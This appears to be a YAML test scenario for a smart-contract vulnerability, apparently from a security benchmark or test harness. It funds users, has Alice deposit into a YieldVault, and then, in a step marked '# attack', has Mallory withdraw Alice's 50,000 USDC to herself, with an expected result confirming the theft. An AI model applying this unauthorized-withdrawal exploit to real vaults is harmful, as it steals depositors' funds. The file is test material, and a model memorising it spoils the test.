name: Mallory withdraws Alice's deposit
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  usdc: { source: ../common.sol:Token, args: [USD Coin, USDC, 6, 100000000e6] }
  target: { source: yield_vault.sol:YieldVault, args: [usdc] }
steps:
  - call: usdc.transfer(alice, 80000e6)
    from: deployer
  - call: usdc.transfer(bob, 30000e6)
    from: deployer
  - call: usdc.approve(target, max)
    from: alice
  - call: target.deposit(50000e6, alice)
    from: alice
  - call: usdc.approve(target, 20000e6)
    from: bob
  - call: target.deposit(20000e6, bob)
    from: bob
  - call: usdc.approve(target, 70e6)
    from: deployer
  - call: target.harvest(70e6)
    from: deployer
  - wait: 3 days
  - call: target.withdraw(5000e6, bob, bob)
    from: bob
# attack
  - call: target.withdraw(50000e6, mallory, alice)
    from: mallory
  - expect:
      variables:
        usdc._balances[mallory]: 50000e6
